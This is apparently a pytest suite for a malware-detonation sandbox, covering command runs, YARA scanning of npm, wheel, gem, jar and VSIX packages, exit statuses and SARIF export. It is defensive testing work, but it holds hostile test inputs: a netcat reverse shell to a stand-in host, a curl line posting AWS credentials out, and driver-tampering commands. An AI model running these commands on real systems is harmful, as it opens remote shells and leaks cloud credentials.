"""What packages and source code get with no image but the usual one: --command, --fail-on, SARIF and the scans."""
import json

import pytest

import packages
from appliance import PROGRAMS

pytestmark = pytest.mark.any_engine
REVERSE_SHELL = "nc a.test 1 -e /bin/sh"


def steps(run):
    return [(step["phase"], step["title"]) for step in run.report["package"]["steps"]]


def test_a_command_runs_in_a_folder_and_its_unpacking_is_left_out(reader):
    (reader.scratch / "my project/src").mkdir(parents=True)
    reader.script("cat src/data; echo made >out; curl -sd @/root/.aws/credentials a.test", "my project/test.sh")
    reader.file("my project/src/data", "read\n")
    run = reader.detonate("my project/", "--command", "sh test.sh")
    assert steps(run) == [("install", "unpack it"), ("run", "run the command")]
    assert (run.report["sample"]["name"], run.stdout[:5], run.verdict) == ("my project.tar", "read\n", "malicious")
    assert run.changes() == {"/root/src/checkout/my project/out": ["create", "write"]}
    assert [(leak["path"], leak["phase"]) for leak in run.report["leaks"]] == [("/root/.aws/credentials", "run")]
    assert run.run["options"]["command"] == "sh test.sh"
    refusal = reader.call("run", "my project")
    assert refusal.returncode == 2 and "--command runs a command in one" in refusal.stderr


def test_a_command_is_given_any_other_sample(reader):
    sample = reader.file("data.bin", "\0\1")
    run = reader.detonate(sample, "--command", 'wc -c "$1"; echo "$2"', "--", "more")
    assert (run.stdout, run.verdict) == ("2 /tmp/data.bin\nmore\n", "clean")
    run = reader.detonate(sample, "--command", "true")
    assert run.verdict == "inconclusive" and "never opened the sample" in run.caveats()


def test_a_sample_cannot_speak_as_the_driver(reader):
    run = reader.detonate(reader.file("a.py", "#!/usr/bin/python3\n" + packages.PY_GUARD + r"""
os.dup2(os.open(os.devnull, os.O_WRONLY), 1000)
os.write(1000, b"folder\0/etc"), os.write(1000, b"step\0install\0tool\0a")
os.system("echo >/etc/hidden")"""))
    assert run.report["package"] is None and "/etc/hidden" in run.changes()


@pytest.mark.parametrize("command, caveat", [
    ("kill -9 $PPID", "killed our driver"), ("echo >/usr/local/lib/ci/load.py", "changed the files that were to load")])
def test_meddling_with_the_driver_is_never_clean(reader, command, caveat):
    run = reader.detonate(reader.file("a.tar", packages.tar({"a": "b"}, "w")), "--command", command)
    assert run.verdict != "clean" and caveat in run.caveats()


def test_a_shared_objects_exports_are_called(reader):
    run = reader.detonate(PROGRAMS / "libexports.so")
    assert (run.stdout, run.verdict, run.run["cut_short"]) == ("greeted\n", "inconclusive", [])
    assert "1 of its exports did not return, perhaps for want of real arguments: follow." in run.caveats()
    run = reader.detonate(PROGRAMS / "libexports.so", "--export", "greet")
    assert (steps(run), run.stdout, run.verdict) == ([("import", "preload it"), ("run", "call greet")], "greeted\n",
                                                     "clean")
    assert "it has no export other; it has: " in reader.detonate(PROGRAMS / "libexports.so", "--export",
                                                                 "other").run["reason"]


@pytest.mark.parametrize("name, content, target", [
    ("a.tgz", packages.npm({"notes": REVERSE_SHELL}), "package/notes"),
    ("a", packages.wheel({"a/notes": REVERSE_SHELL}), "a/notes"),
    ("a.gem", packages.gem({"lib/a.rb": f"# {REVERSE_SHELL}"}), "data.tar.gz/lib/a.rb"),
    ("a.jar", packages.zipped({"A.class": REVERSE_SHELL * 2}), "A.class"),
    ("a.vsix", packages.extension(f"// {REVERSE_SHELL}"), "extension/out/extension.js")],
    ids=["npm", "wheel", "gem", "jar", "vsix"])
def test_a_package_is_scanned_though_it_cannot_run(reader, name, content, target):
    run = reader.detonate(reader.file(name, content))
    assert run.run["outcome"] == "not_executed" and "detonator image build developer" in run.run["reason"]
    assert ("Reverse_Shell_Command", target) in [(match["rule"], match["target"]) for match in run.report["yara"]]


def test_entry_opens_a_package_as_an_archive(reader):
    sample = reader.file("a.tgz", packages.npm({"a.sh": f"#!/bin/sh\n{packages.SH_GUARD}echo ran"}))
    assert reader.detonate(sample, "--entry", "package/a.sh").stdout == "ran\n"


def test_the_code_in_a_pyinstaller_program_is_scanned(reader):
    with open("/usr/bin/true", "rb") as launcher:
        program = packages.pyinstaller(launcher.read(), "a = 1", ["b = 2", f"c = {REVERSE_SHELL * 2!r}"])
    run = reader.detonate(reader.file("program", program))
    assert [(match["rule"], match["target"]) for match in run.report["yara"]] == [
        ("Reverse_Shell_Command", "PYZ.pyz/module-2")]
    assert run.report["static"]["bundled"] == ["main"]


def test_a_zipapp_runs_in_any_image(reader):
    run = reader.detonate(reader.file("tool", packages.zipped({"__main__.py": "import b", "b.py": "print(1)"})))
    assert (run.stdout, run.verdict) == ("1\n", "clean")


def test_compiled_python_runs_unless_it_is_for_another_version(reader):
    compiled = reader.shell("echo 'print(2)' >a.py; python3 -c 'import py_compile as p; p.compile(\"a.py\", \"b\")'"
                            ).kept("/tmp/b")
    assert reader.detonate(reader.file("code", compiled)).stdout == "2\n"
    run = reader.detonate(reader.file("old.pyc", b"\x55\x0d" + compiled[2:]))
    assert run.verdict == "inconclusive" and "compiled for another Python" in run.caveats()


def test_a_run_names_the_image_that_has_what_it_lacked(reader):
    run = reader.shell("node -v")
    assert run.run["lacked"] == {"what": "node", "image": "developer"} and "image build developer" in run.caveats()
    encoded = (PROGRAMS / "bot.mipsel").read_bytes().hex()
    run = reader.shell(f"perl -e 'print pack \"H*\", \"{encoded}\"' >b; chmod +x b; ./b child 2>/dev/null; true")
    assert run.run["lacked"]["image"] == "iot" and run.verdict != "clean"


def test_the_simulated_internet_has_any_package(reader):
    run = reader.shell("""cd /root
curl -sA npm/9 https://registry.npmjs.org/@a%2fb | grep -o 'https[^"]*' | xargs curl -sA npm/9 | tar -t
curl -sA pip/25 https://pypi.org/simple/c-d/ | cut -d '"' -f 2 | sed s,^,https://pypi.org/simple/c-d/, |
    xargs curl -sA pip/25 -o a.whl
PYTHONPATH=a.whl python3 -c 'from c_d.part import thing; thing.call(1)[2]; print("used")'""")
    assert run.stdout == "package/package.json\npackage/index.js\nused\n"
    assert [(row["name"], row["source"]) for row in run.report["dependencies"]] == [("@a/b", "stand-in"),
                                                                                    ("c-d", "stand-in")]
    assert run.verdict == "inconclusive"


def test_fail_on_sets_the_exit_status(reader):
    unrun = reader.file("a.bin", bytes(range(256)))
    bad = reader.file("b.bin", bytes(range(256)) + REVERSE_SHELL.encode())
    statuses = [reader.call("run", sample, "--fail-on", verdict).returncode
                for sample in (unrun, bad) for verdict in ("inconclusive", "Suspicious", "malicious")]
    assert statuses == [1, 0, 0, 1, 1, 1]
    assert reader.call("run", reader.script("true"), "--fail-on", "inconclusive").returncode == 0
    refusal = reader.call("run", bad, "--fail-on", "clean")
    assert refusal.returncode == 2 and "inconclusive, suspicious or malicious" in refusal.stderr


def test_sarif_has_the_verdict_and_each_finding(appliance, reader, miner_run):
    log = json.loads(appliance.call("export", miner_run.folder, "--format", "sarif").stdout)
    results, rules = log["runs"][0]["results"], log["runs"][0]["tool"]["driver"]["rules"]
    assert (log["version"], results[0]["ruleId"], results[0]["level"]) == ("2.1.0", "verdict_malicious", "error")
    assert {result["ruleId"] for result in results} == {rule["id"] for rule in rules} > miner_run.findings()

    run = reader.detonate(reader.file("[a](b) c", bytes(range(256))))
    result, = json.loads(reader.call("export", run.folder, "--format", "sarif").stdout)["runs"][0]["results"]
    assert (result["ruleId"], result["level"]) == ("verdict_inconclusive", "warning")
    assert result["locations"][0]["physicalLocation"]["artifactLocation"]["uri"] == "%5Ba%5D%28b%29%20c"
